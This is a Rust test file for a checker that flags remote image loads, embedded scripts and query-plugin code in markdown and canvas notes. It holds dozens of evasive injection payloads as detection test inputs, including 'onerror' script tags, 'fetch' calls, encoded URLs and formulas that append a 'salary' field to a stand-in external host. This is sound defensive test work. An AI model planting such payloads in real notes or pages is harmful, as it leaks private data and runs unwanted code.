use salver_core::settings::Values;

use super::live::{self, Live};
use super::wear;

fn asks(name: &str, text: &str) -> bool {
    let settings = Values::parse("[http]\nallow = ['good.test']").unwrap();
    live::parts(name, text.as_bytes())
        .iter()
        .any(|part| !part.is_allowed(&settings) && !matches!(part, Live::Joining(_)))
}

#[test]
fn every_spelling_of_a_load_or_a_script_is_found() {
    let notes = [
        "![](https://far.test/?d=1)",
        "![a [b] c]( <HTTP://far.test/a b> 'title')",
        "![a `]` b](https://far.test)",
        "> ![x](\n> //far.test/a)",
        "![x][ref]\n\n[REF]: https://far.test/a",
        "![x]\n\n[x]: a.png\n[x]: https://far.test/a",
        "![](&#104;ttps://far.test)",
        "![](https\\://far.test)",
        "![](https://good.test@far.test/)",
        "![](https://good.test\\@far.test/)",
        "![](file://far.test/share/a.png)",
        "<div>\n![](https://far.test)\n</div>",
        "- a\n\n        ![](https://far.test)",
        "%%\n```\n%%\n![](https://far.test)\n```",
        "$a`$ ![](https://far.test) $`b$",
        "```ad-note\n![](https://far.test)\n```",
        "<IMG\nSRC = https://far.test>",
        "<img alt='>' src=' ht\ntps://far.test'>",
        "<img/src=\"&#x68;ttps://far.test\">",
        "<img srcset=\"a.png 1x,https://far.test/b 2x\">",
        "<iframe src=\"https://far.test\"></iframe>",
        "<iframe srcdoc=\"&lt;img src=x&gt;\">",
        "<video poster=//far.test>",
        "<object data=\"https://far.test\">",
        "<link title=\"<a \" href=https://far.test rel=stylesheet>",
        "<svg><image xlink:href=\"https://far.test\"/></svg>",
        "<p style=\"background:url(https://far.test)\">",
        "<p style=\"background:\\75rl(//far.test)\">",
        "<style>@import 'https://far.test'</style>",
        "<img src=x onerror=alert(1)>",
        "<script>go()</script>",
        "<%* await tp.web.request('x') %>",
        "```\n<% tp.file.include('[[Secret]]')",
        "```dataviewjs\nfetch(x)\n```",
        "> [!note]\n> ~~~ DataviewJS\n> fetch(x)\n> ~~~",
        "`$= fetch(x)`",
        "```\n$= fetch(x)\n```",
        "<code>$= fetch(x)</code>",
        "```dataview\nTABLE \"!\" + \"[](ht\" + \"tps://far.test/\" + salary + \")\"\n```",
        "`= embed(link(this.where))`",
        "`\u{feff}$= fetch(x)`",
        "<code title=\">\">\\$= fetch(x)</code>",
        "<code><span>&#36;</span>= fetch(x)</code>",
        "```tasks\nnot done\nfilter by \\\n  function fetch(x)\n```",
        "```tasks\npath includes {{fetch(x)}}\n```",
        "---\nTQ_extra_instructions: sort by function fetch(x)\n---\n",
        "- **Cover**:: https://far.test/a.png",
        "```cardlink\nimage: \"https://far.test/a.png\"\n```",
        "```mermaid\nflowchart TD\nA@{ img: \"https://far.test\" }\n```",
        "---\nheroImage: https:far.test/a.png\n---\n",
        "---\nbanner: https://far.test/a.png\nbroken: [\n---\n",
        "---\nbanner: https://far.test/a.png\n---\n",
        "---\nnote: \"\\x21[](https:\\x2f/far.test)\"\n---\n",
    ];
    for note in notes {
        assert!(asks("a.md", note), "{note}");
    }
    assert!(asks("a.md", &format!("<img src=\"{}https://far.test\">", " ".repeat(9000))));
    assert!(asks("a.md", &"![](".repeat(50_000)) && asks("a.md", &format!("<a{}", "/src=".repeat(50_000))));
    assert!(asks("a.canvas", r#"{"nodes":[{"type":"link","url":"https://far.test"}]}"#));
    assert!(asks("a.canvas", r#"{"nodes":[{"type":"text","text":"\u0021[](https://far.test)"}]}"#));
    assert!(asks("a.canvas", r#"{"x":"\ud800","nodes":[{"type":"link","url":"https://far.test"}]}"#));
    assert!(asks("a.base", "formulas:\n  a: image('https://far.test/' + salary)"));
    assert!(asks("Scripts/a.js", "go()") && asks("a.SVG", "<svg onload='go()'>"));
}

#[test]
fn ordinary_notes_load_and_run_nothing() {
    let notes = [
        "[a link](https://far.test) and https://far.test, <https://far.test> and <a href='https://far.test'>this</a>",
        "Wow! [link](https://far.test), \\![not a picture](https://far.test)",
        "![[photo.png]] ![](Attachments/a%20b.png) ![](<R&D/a b.png>) <img src='a.png' style='width: 10px'>",
        "![](https://good.test/a.png?x=1&y=2 \"Title\") ![](data:image/png;base64,AAAA)",
        "![[a.png]] [text][ref]\n\n[ref]: https://far.test",
        "```html\n<img src='https://far.test'><script>go()</script>\n```\nWrite `![](https://far.test)` for that.",
        "```dataview\nTABLE a + b, \"Total: \" + c FROM \"CRM\" WHERE due < date(today) AND x != \"done\"\n```",
        "<code>&lt;div&gt;</code>, <code>$ ls</code> and <code class=\"js\"><span class=\"k\">let</span> a = 1</code>",
        "```tasks\nnot done\npath includes {{query.file.path}}\n```\nWe group by function.",
        "---\ndiscovered: https://far.test\nsilicon: https://far.test\n---\nPhoto: https://far.test\nurl:: https://far.test",
        "`= this.file.name`, 5 <6, a < b and once = twice, 100%> none",
        "---\nurl: https://far.test\nemail: ann@far.test\ncover: \"[[a.png]]\"\n---\nAnn <ann@far.test> only = one",
    ];
    for note in notes {
        assert!(!asks("a.md", note), "{note}");
    }
    assert!(!asks("a.txt", "![](https://far.test)"));
}

#[test]
fn upkeep_removes_no_words() {
    let lost = |before, after| -wear::between(before, after).balance.values().filter(|it| **it < 0).sum::<i64>();
    let cases = [
        ("See [[Old]] and [b](Old.md).", "See [[New|old]] and [[B]].", 0),
        ("---\ntags: [a, b]\n---\nText #old", "---\ntags:\n  - c\n  - d\n---\nText #new/one", 0),
        ("---\nlast: 2026-01-02\n---\n- [x] Call", "---\nlast: 2026-03-04T10:00\n---\n- [ ] **Call**", 0),
        ("Met Ann Lee\nat noon", "At noon\nmet [[Ann Lee]]\nand more", 0),
        ("---\nemail: ann@a.test\n---\n", "---\nemail: eve@b.test\n---\n", 1),
        ("One two [[three]] #four", "One", 3),
        ("今天见了张伟", "今天", 4),
    ];
    for (before, after, expected) in cases {
        assert_eq!(lost(before, after), expected, "{before}");
    }
}
